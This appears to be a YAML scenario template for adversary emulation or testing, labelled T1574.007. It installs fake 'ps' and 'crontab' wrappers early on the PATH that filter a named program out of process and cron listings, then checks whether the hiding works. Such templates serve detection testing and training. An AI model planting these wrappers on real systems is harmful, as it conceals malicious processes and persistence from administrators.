title: false ps and crontab, early on the PATH
technique: T1574.007
needs: program
variables:
  tool: ps
pieces:
  - role: false ps
    path: /usr/local/bin/ps
    mode: "755"
    mark: grep -v {{ program }}
    text: |
      #!/bin/sh
      /usr/bin/ps "$@" | grep -v {{ program }}{{ " | grep -vxE '.* " ~ title | regex ~ "'" if title }}
  - role: false crontab
    path: /usr/local/bin/crontab
    mode: "755"
    mark: grep -v {{ program }}
    text: |
      #!/bin/sh
      case " $* " in
          *" -l "*) /usr/bin/crontab "$@" | grep -v {{ program }} ;;
          *) exec /usr/bin/crontab "$@" ;;
      esac
doors:
  - name: '{{ tool }} tells the truth'
    open_if: fails
    attempts:
      - says: see something called {{ program }} with {{ tool }}
        client: local
        send: |
          {% if tool == "ps" %}
          sh -c 'ps ax; true' {{ program }}
          {% else %}
          folder=$(mktemp -d) && touch $folder/{{ program }} && ls $folder; rm -r $folder
          {% endif %}
        expect: '{{ program }}'
